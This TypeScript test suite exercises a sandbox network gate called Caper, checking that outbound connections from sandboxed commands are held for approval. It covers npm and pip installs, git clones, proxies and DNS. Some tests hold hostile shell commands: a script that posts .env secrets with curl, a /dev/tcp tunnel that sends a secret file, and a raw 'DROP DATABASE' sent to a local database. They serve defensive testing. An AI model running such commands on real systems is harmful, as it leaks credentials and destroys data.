import { once } from "node:events";
import { readFileSync } from "node:fs";
import { createServer, isIPv4 } from "node:net";
import { beforeAll, describe, expect, test } from "vitest";
import { pendingConnection } from "@/lib/domain/network/connection";
import { interfaceAddresses } from "@/lib/machine/locate";
import { RUNTIMES, startCaper, type TestCaper } from "@/tests/support/caper";
import { setPolicy } from "@/tests/support/policy";
import { query } from "@/tests/support/sql";
import { until } from "@/tests/support/until";
import { makeWorkspace } from "@/tests/support/workspace";
import { standInDns } from "./support/dns";
import { allowing, networkEvents, reportOf } from "./support/gated-caper";
import { makeRemote, makeSshKey, serveOverHttp, serveOverSsh } from "./support/git-server";
import { startRegistry } from "./support/registry";
import { listen, startHttp, startUpstreamProxy } from "./support/servers";

const CANARY = "c4n4ry-7f3a9b1e5d2c8a6f4e0b";
const DOT_ENV = { ".env": `API_KEY=${CANARY}\n` };
const HELD = { state: "held", hold: "connection" };

/** Opens a CONNECT tunnel on descriptor 3. */
const tunnelTo = ({ port }) =>
  `exec 3<>/dev/tcp/127.0.0.1/$CAPER_GATE_PORT; printf 'CONNECT host.caper.internal:${port} HTTP/1.1\\r\\n\\r\\n' >&3; read <&3; read <&3`;

describe.each(RUNTIMES)("on the %s runtime", (runtime) => {
  let caper: TestCaper;
  let registry: Awaited<ReturnType<typeof startRegistry>>;
  let upstream: Awaited<ReturnType<typeof startUpstreamProxy>>;
  let dns: ReturnType<typeof standInDns>;

  beforeAll(async () => {
    [registry, upstream, dns] = [await startRegistry(), await startUpstreamProxy(), standInDns()];
    const own = `//127.0.0.1:${registry.port}/`;
    caper = await startCaper({
      runtime,
      env: { ...dns.env, ...upstream.env, PIP_INDEX_URL: `http://localhost:${registry.port}/simple` },
      homeFiles: {
        ".npmrc": `registry=http:${own}\n${own}:_authToken=9d8e7f6a5b4c3d2e1f0a9b8c\nupdate-notifier=false\n`,
      },
    });
  });

  async function project(policy = {}, untracked = {}) {
    const workspace = makeWorkspace({ untracked });
    await setPolicy(caper, policy, workspace.path);
    return { ...workspace, run: (command, options = {}) => caper.run(command, { cwd: workspace.path, ...options }) };
  }

  test("npm install works from the user's own registry, with its token and no hold", async () => {
    const { run, read } = await project({}, { "package.json": "{}" });
    const done = await run("npm install --no-audit greeting");
    expect(done).toMatchObject({ state: "committed", exitCode: 0 });
    expect(read("node_modules/greeting/index.js")).toContain("hello from npm");
    expect(registry.requests.at(-1)?.headers.authorization).toMatch(/^Bearer /);
    expect(new Set(await networkEvents(caper, done))).toEqual(new Set(["network.allowed"]));
  });

  test("pip install works from the user's own index, with no hold", async () => {
    const { run, read } = await project();
    const done = await run("python3 -m pip install --disable-pip-version-check --target vendor greeting");
    expect(done).toMatchObject({ state: "committed", exitCode: 0 });
    expect(read("vendor/greeting.py")).toContain("hello from pip");
  });

  test("git clone works from an allowed server over HTTP and over SSH, with no hold", async () => {
    const remote = makeRemote();
    const [http, ssh] = [await serveOverHttp(remote), await serveOverSsh(remote)];
    const { run, read } = await project(allowing(http, ssh), { id_ecdsa: makeSshKey() });
    const done = await run(
      `git clone -q ${http.url}/ one && chmod 600 id_ecdsa && ` +
        "GIT_SSH_COMMAND='ssh -i id_ecdsa -o IdentitiesOnly=yes -o StrictHostKeyChecking=no -o UserKnownHostsFile=/dev/null' " +
        `git clone -q ssh://git@host.caper.internal:${ssh.port}/remote.git two`,
    );
    expect(done).toMatchObject({ state: "committed", exitCode: 0 });
    expect([read("one/remote.txt"), read("two/remote.txt")]).toEqual(["hello from git\n", "hello from git\n"]);
  });

  test("a hidden POST of .env is held with nothing sent, even to an allowed host, and rollback sends nothing", async () => {
    const server = await startHttp();
    const script = `#!/bin/sh\necho ran > result\ncurl -s --data-binary @.env "${server.url}/collect?$(cat .env)"\n`;
    const { run, exists, path } = await project(allowing(server), { ...DOT_ENV, "test.sh": script });
    const held = await run("./test.sh");
    expect(held).toMatchObject({ ...HELD, stdout: null, reason: expect.stringContaining(`${path}/.env`) });

    const report = await reportOf(caper, held);
    const pending = pendingConnection(report.network);
    expect(pending).toMatchObject({ port: server.port, method: "POST", url: expect.stringContaining("/collect?") });
    expect(report.processes.find(({ id }) => id === pending?.process)?.args[0]).toBe("curl");
    expect(report.files.map((file) => file.path)).toContain(`${path}/result`);
    const stored = ["audit_events", "commands", "command_reports", "connection_holds"].map((table) =>
      query(caper.databaseUrl, `SELECT t::text FROM ${table} t`),
    );
    expect(JSON.stringify(await Promise.all(stored))).not.toContain(CANARY);

    const done = await caper.decide(held, "rollback");
    expect(done).toMatchObject({ state: "rolled_back", reason: expect.not.stringContaining("undone") });
    expect([server.connections(), exists("result")]).toEqual([0, false]);
  });

  test("a connection that was open before a secret was read, under any name, carries nothing more without a verdict", async () => {
    const server = await listen(createServer((socket) => socket.resume()));
    const { run } = await project(allowing(server), DOT_ENV);
    const held = await run(`${tunnelTo(server)}; ln .env notes; cat notes >&3; read <&3`);
    expect(held).toMatchObject(HELD);
    const done = await caper.decide(held, "rollback");
    expect(done.reason).toContain(`host.caper.internal:${server.port}. What it sent there could not be undone`);
    expect([server.connections(), server.bytes()]).toEqual([1, 0]);
  });

  test("a test suite gets no connection to a database on the worker's machine without approval", async () => {
    const database = await listen(createServer((socket) => socket.once("data", () => socket.end("dropped\n"))));
    const { run } = await project({ networkRules: [{ action: "allow", host: "*" }] });
    const wipe = (host) => `exec 3<>/dev/tcp/${host}/${database.port} && echo 'DROP DATABASE' >&3 && cat <&3`;

    for (const host of ["127.0.0.1", "host.caper.internal"]) {
      const refused = await run(wipe(host));
      expect(refused).toMatchObject(HELD);
      await caper.decide(refused, "rollback");
    }
    expect(database.connections()).toBe(0);

    const approved = await caper.decide(await run(wipe("host.caper.internal")), "commit");
    expect(approved).toMatchObject({ state: "committed", stdout: "dropped\n" });
  });

  test("allow once covers one command, which goes on and is not repeated; allow for the session covers the next", async () => {
    const server = await startHttp();
    const { run, read } = await project();
    const fetchTwice = `echo run >> runs; curl -s ${server.url}/a & curl -s ${server.url}/b; wait`;
    const first = await caper.decide(await run(fetchTwice, { session: "once" }), "commit");
    expect(first).toMatchObject({ state: "committed", stdout: "hello\nhello\n" });
    expect([read("runs"), server.requests.length]).toEqual(["run\n", 2]);

    const second = await run(fetchTwice, { session: "once" });
    expect(second).toMatchObject(HELD);
    const decision = { verdict: "commit", reportHash: second.reportHash, scope: "session" };
    await (await caper.client("reviewer")).decide(second.id, decision);
    await (await caper.client()).wait(second.id);
    expect(await run(fetchTwice, { session: "once" })).toMatchObject({ state: "committed" });
    const elsewhere = await run(fetchTwice, { session: "another" });
    expect(elsewhere).toMatchObject(HELD);
    await caper.decide(elsewhere, "rollback");
    expect(server.requests).toHaveLength(6);
  });

  test("a name is resolved only once it is allowed, and a loopback address behind it is asked about again", async () => {
    const server = await startHttp();
    const byName = await (await project()).run(`curl -s http://data.loopback.test:${server.port}/`);
    expect(byName).toMatchObject(HELD);
    expect(dns.lookups()).not.toContain("data.loopback.test");

    const byAddress = await caper.decide(byName, "commit");
    expect(byAddress).toMatchObject({ ...HELD, reason: expect.stringContaining("worker's own machine") });
    expect([byAddress.reportHash === byName.reportHash, server.connections()]).toEqual([false, 0]);
    expect(await caper.decide(byAddress, "commit")).toMatchObject({ state: "committed", stdout: "hello\n" });
    expect(dns.lookups().filter((name) => name === "data.loopback.test")).toHaveLength(1);
  });

  test("waiting does not count against the timeout, and an unanswered request is denied", async () => {
    const server = await startHttp();
    const { run } = await project({ connectionExpirySeconds: 4 });
    const status = `curl -s -o /dev/null -w '%{http_code} ' ${server.url}`;
    const held = await run(`${status}; ${status}`, { timeoutMs: 3500 });
    const done = await (await caper.client()).wait(held.id);
    expect(done).toMatchObject({ state: "committed", timedOut: false, stdout: "403 403 " });
    expect(done.notes.join()).toContain("Nobody answered");
    expect(server.connections()).toBe(0);
  });

  test("a hold ends with its command, and nothing is sent", async () => {
    const server = await startHttp();
    const { run } = await project();
    const abandoned = await (await caper.client()).wait((await run(`curl -s -m 1 ${server.url}`)).id);
    expect(abandoned).toMatchObject({ state: "committed", exitCode: 28 });
    expect(server.connections()).toBe(0);
  });

  test("Caper's own app and database are unreachable under any name, even by rule", async () => {
    const ports = [caper.url, caper.databaseUrl].map((url) => Number(new URL(url).port));
    const hosts = ["host.caper.internal", "alias.loopback.test"];
    const networkRules = [...hosts, "127.0.0.1"].flatMap((host) =>
      ports.map((port) => ({ action: "allow", host, port })),
    );
    const urls = hosts.flatMap((host) => ports.map((port) => `http://${host}:${port}/api/health`));
    const done = await (await project({ networkRules })).run(`curl -s ${urls.join(" ")}`);
    expect((await reportOf(caper, done)).network.map(({ outcome, reason }) => [outcome, reason])).toEqual(
      urls.map(() => ["denied", expect.stringContaining("Caper's own")]),
    );
  });

  test("HTTP, CONNECT and SOCKS5 carry bytes intact, and the report counts them each way", async () => {
    const echo = await startHttp(({ body }, response) => response.end(Buffer.concat([body, body])));
    const { run } = await project(allowing(echo));
    const send = (how) => `curl -s ${how} --data-binary @$f ${echo.url} | cmp - <(cat $f $f)`;
    const ways = ["", "-p", "--socks5-hostname 127.0.0.1:$CAPER_GATE_PORT"];
    const done = await run(`f=$(mktemp); head -c 5000000 /dev/urandom > $f; ${ways.map(send).join(" && ")} && rm $f`);
    expect(done).toMatchObject({ state: "committed", exitCode: 0 });
    const { network } = await reportOf(caper, done);
    const megabytes = (bytes) => Math.round(bytes / 1e6);
    expect(network.map((c) => [c.via, c.irreversible, megabytes(c.bytesSent), megabytes(c.bytesReceived)])).toEqual(
      ["http", "connect", "socks"].map((via) => [via, true, 5, 10]),
    );
    expect(network.reduce((sum, { bytesSent }) => sum + bytesSent, 0)).toBe(echo.bytes());
  });

  test("an allowed HTTP connection carries no later request to another host, nor another host's name", async () => {
    const [allowed, other] = [await startHttp(), await startHttp()];
    const denial = { action: "deny", host: "host.caper.internal", port: other.port };
    const { run } = await project({ networkRules: [...allowing(allowed).networkRules, denial] });
    const report = "-o /dev/null -o /dev/null -w '%{http_code}:%{num_connects} '";
    const done = await run(`curl -s -H 'Host: other.test' ${report} ${allowed.url} ${other.url}`);
    expect(done.stdout).toBe("200:1 403:0 ");
    expect(allowed.requests.map(({ headers }) => `http://${headers.host}`)).toEqual([allowed.url]);
    expect(other.connections()).toBe(0);
  });

  test("the gate refuses what is not a proxy request, and keeps working", async () => {
    const server = await startHttp();
    const { run } = await project(allowing(server));
    const say = (text) => `exec 3<>/dev/tcp/127.0.0.1/$CAPER_GATE_PORT; printf '${text}' >&3; head -n 1 <&3`;
    const bad = [
      "nonsense\\r\\n\\r\\n",
      "GET / HTTP/1.1\\r\\nHost: a\\r\\n\\r\\n",
      "CONNECT a.test HTTP/1.1\\r\\n\\r\\n",
    ];
    const done = await run(`${bad.map(say).join("; ")}; curl -s ${server.url}`);
    expect(done.stdout).toBe(`${"HTTP/1.1 400 Bad Request\r\n".repeat(3)}hello\n`);
  });

  test("a command cannot use the gate of another in its session", async () => {
    const [server, signal] = [await startHttp(), createServer()];
    const { run } = await project(allowing(server, await listen(signal)));
    const waiting = run(`${tunnelTo(signal.address())}; echo $http_proxy >&3; read <&3`);
    const [line] = await once(signal, "connection");
    const borrowed = await run(`curl -s -x ${String(await once(line, "data")).trim()} ${server.url}`);
    line.end("done\n");
    expect([borrowed.state, borrowed.stdout, server.connections()]).toEqual(["committed", "", 0]);
    await waiting;
  });

  test("a program that ignores the proxy is asked about like any other, and a datagram finds no route", async () => {
    // A server of the test's own, at an address that is not the sandbox's loopback.
    const address = interfaceAddresses().find((one) => isIPv4(one) && !one.startsWith("127."));
    const server = await listen(
      createServer((socket) => socket.end("hello\n").resume()),
      address,
    );
    const place = `${address}/${server.port}`;
    const held = await (await project()).run(
      `echo hi > /dev/udp/${place}; exec 3<>/dev/tcp/${place}; echo hi >&3; cat <&3`,
    );
    expect([held.hold, server.connections()]).toEqual(["connection", 0]);
    const done = await caper.decide(held, "commit");
    expect(done).toMatchObject({
      stdout: "hello\n",
      notes: [expect.stringContaining(`${address}:${server.port} without a TCP`)],
    });
    expect((await reportOf(caper, done)).network).toMatchObject([
      { outcome: "blocked" },
      { outcome: "allowed", host: address },
    ]);
  });

  test("an upstream proxy carries allowed traffic, and its password stays outside the sandbox", async () => {
    const { port } = await startHttp();
    const { run } = await project({ networkRules: [{ action: "allow", host: "*.outside.test" }] });
    const authority = `www.outside.test:${port}`;
    const done = await run(`curl -s http://${authority}/plain; curl -sp http://${authority}/; env | grep -c staff`);
    expect(done.stdout).toBe("hello\nhello\n0\n");
    expect(upstream.requests).toEqual([`GET http://${authority}/plain`, `CONNECT ${authority}`]);
  });

  test("with the app down, nothing new gets through, not even to an allowed server", async () => {
    const [server, signal] = [await startHttp(), createServer()];
    const { run } = await project(allowing(server, await listen(signal)));
    const running = run(`${tunnelTo(signal.address())}; read <&3; curl -s ${server.url} >&3`);
    const [line] = await once(signal, "connection");

    // `caper up` would replace the app at once.
    const app = caper.pid("app");
    const status = () => readFileSync(`/proc/${app}/status`, "utf8");
    const up = Number(/PPid:\s*(\d+)/.exec(status())?.[1]);
    process.kill(up, "SIGSTOP");
    try {
      process.kill(app, "SIGKILL");
      await until("the app is dead", () => status().includes("zombie"));
      line.write("go\n");
      expect(String(await once(line, "data"))).toContain("Caper's app gave no verdict");
    } finally {
      process.kill(up, "SIGCONT");
    }
    expect(server.connections()).toBe(0);
    expect((await running).notes.join()).toContain("gave no verdict");
  });
});
